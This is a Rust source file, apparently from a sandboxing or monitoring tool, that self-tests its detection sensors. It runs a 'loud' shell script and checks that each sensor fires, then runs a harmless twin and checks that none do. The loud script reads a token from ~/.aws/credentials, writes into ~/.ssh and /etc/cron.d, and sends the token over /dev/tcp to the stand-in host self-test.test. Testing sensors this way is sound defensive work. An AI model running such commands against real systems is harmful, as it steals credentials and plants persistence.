//! Proves the sensors on this host: one script must light each, and its twin none.

use std::thread;

use werkrevisor_core::Side;
use werkrevisor_core::checks::{Carrier, End, Observed, Sensor, Step};

use super::watch::{self, Watched};
use super::{Jail, Job, NO_CLIENT};
use crate::BoxError;
use crate::mounts::JOB_FILES;

const SENSORS: [Sensor; 4] = [Sensor::Decoy, Sensor::Writes, Sensor::Proxy, Sensor::Connections];

/// The name resolves to the gateway on the box's loopback, which passes on nothing with the token.
const LOUD: &str = r#"
{ read -r _; read -r _ _ token; } < ~/.aws/credentials
: > ~/.ssh/self-test
: > /etc/cron.d/self-test
: > ~/self-test
: > /usr/self-test
exec 3<> /dev/tcp/self-test.test/80
printf 'GET /%s HTTP/1.1\r\nHost: self-test.test\r\nConnection: close\r\n\r\n' "$token" >&3
read -r -t 20 _ <&3
"#;

const SILENT: &str = "set -e
read -r _ < /etc/passwd
test -s ~/.aws/credentials
: > self-test
: > /tmp/self-test
: > /dev/null
";

/// The sensors that miss what they should see, or see what did not happen.
pub(super) fn failed(jail: &Jail) -> Result<Vec<Sensor>, BoxError> {
    let (loud, silent) = thread::scope(|scope| {
        let silent = thread::Builder::new().spawn_scoped(scope, || run(jail, SILENT));
        let silent = silent.map_err(BoxError::doing("start the self-test"))?;
        let loud = run(jail, LOUD);
        let silent = silent.join().unwrap_or_else(|panic| std::panic::resume_unwind(panic));
        Ok::<_, BoxError>((loud?, silent?))
    })?;
    let is_proven = |sensor| is_lit(sensor, &loud) && is_dark(sensor, &silent);
    Ok(SENSORS.into_iter().filter(|sensor| !is_proven(*sensor)).collect())
}

fn run(jail: &Jail, script: &str) -> Result<Watched<()>, BoxError> {
    let mut job = Job::new(Side::Old, Step::Test, format!("exec bash {JOB_FILES}/self-test"));
    job.files.push(("self-test".into(), script.into()));
    watch::run(jail, &jail.workspace()?, &job, NO_CLIENT)
}

fn is_lit(sensor: Sensor, loud: &Watched<()>) -> bool {
    let run = &loud.ran.run;
    let saw = |what: Observed| run.observations.iter().any(|seen| seen.what == what);
    let wrote = |place: &str| {
        saw(Observed::SensitiveWrite { place: place.into(), path: format!("{place}/self-test") })
    };
    let strayed = |path: &str, refused| saw(Observed::OutsideWrite { path: path.into(), refused });
    !run.unarmed.contains(&sensor)
        && match sensor {
            Sensor::Decoy => saw(Observed::DecoyRead { path: "~/.aws/credentials".into() }),
            Sensor::Writes => {
                wrote("~/.ssh")
                    && wrote("/etc/cron.d")
                    && strayed("~/self-test", false)
                    && strayed("/usr/self-test", true)
            }
            Sensor::Proxy => saw(Observed::DecoyInEgress {
                host: "self-test.test".into(),
                port: Some(80),
                carrier: Carrier::Http,
            }),
            _ => loud.saw_loopback,
        }
}

fn is_dark(sensor: Sensor, silent: &Watched<()>) -> bool {
    let run = &silent.ran.run;
    let is_its = |what: &Observed| match what {
        Observed::DecoyRead { .. } => sensor == Sensor::Decoy,
        Observed::SensitiveWrite { .. } | Observed::OutsideWrite { .. } => sensor == Sensor::Writes,
        _ => matches!(sensor, Sensor::Proxy | Sensor::Connections),
    };
    run.end == End::Exited(0)
        && !run.unarmed.contains(&sensor)
        && !run.observations.iter().any(|seen| is_its(&seen.what))
        && (sensor != Sensor::Connections || !silent.saw_loopback)
}
